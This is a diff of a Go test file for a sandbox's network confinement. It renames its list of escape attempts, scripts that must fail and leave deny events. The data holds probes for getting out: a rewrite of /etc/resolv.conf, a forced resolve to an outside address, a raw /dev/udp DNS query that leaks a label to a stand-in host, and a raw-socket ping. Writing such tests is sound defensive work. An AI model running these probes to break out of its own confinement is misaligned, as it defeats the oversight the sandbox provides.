@@ -50,12 +50,12 @@ var tampering = map[string]string{
 	"resolver": "echo nameserver OUTSIDE > /etc/resolv.conf",
 }
 
-// attempt is a script that must fail, print the text in says, and leave an event with the fields in events.
-type attempt struct{ name, script, says, events string }
+// escapeAttempt is a script that must fail, print the text in says, and leave an event with the fields in events.
+type escapeAttempt struct{ name, script, says, events string }
 
 const closedToAll = "kind=net action=deny layer=builtin rule=private-address "
 
-var attempts = []attempt{
+var escapeAttempts = []escapeAttempt{
 	{"a denied name", "fetch https://forbidden.test/", "resolve", "kind=dns host=forbidden.test action=deny rule=no-way-out layer=profile"},
 	{"a denied name at its address", "fetch --resolve forbidden.test:443:OUTSIDE https://forbidden.test/", "it is a way out", "kind=net host=forbidden.test rule=no-way-out"},
 	{"another resolver", `exec 3<>/dev/udp/OUTSIDE/53; printf '\0\1\1\0\0\1\0\0\0\0\0\0\4leak\4test\0\0\1\0\1' >&3
@@ -83,7 +83,7 @@ var attempts = []attempt{
 }
 
 // ping needs a raw socket, which only a VM's root can have.
-var ping = attempt{"ping", `perl -MSocket -e 'socket(S, AF_INET, SOCK_RAW, 1) or die $!;
+var ping = escapeAttempt{"ping", `perl -MSocket -e 'socket(S, AF_INET, SOCK_RAW, 1) or die $!;
 	send(S, pack("CCnnn", 8, 0, 0xf7ff, 0, 0), 0, pack_sockaddr_in(0, inet_aton("OUTSIDE"))) or die $!;
 	recv(S, $reply, 512, 0); die "unreachable" if unpack("x20C", $reply) == 3'`, "unreachable", "protocol=icmp address=OUTSIDE rule=protocol"}
 
@@ -112,7 +112,7 @@ func rootGainsNoReach(t *testing.T, driver string) {
 			t.Errorf("changing the %s gave status %d: %s", what, r.status, r.stderr)
 		}
 	}
-	all := attempts
+	all := escapeAttempts
 	if vm {
 		all = append(slices.Clone(all), ping)
 	}
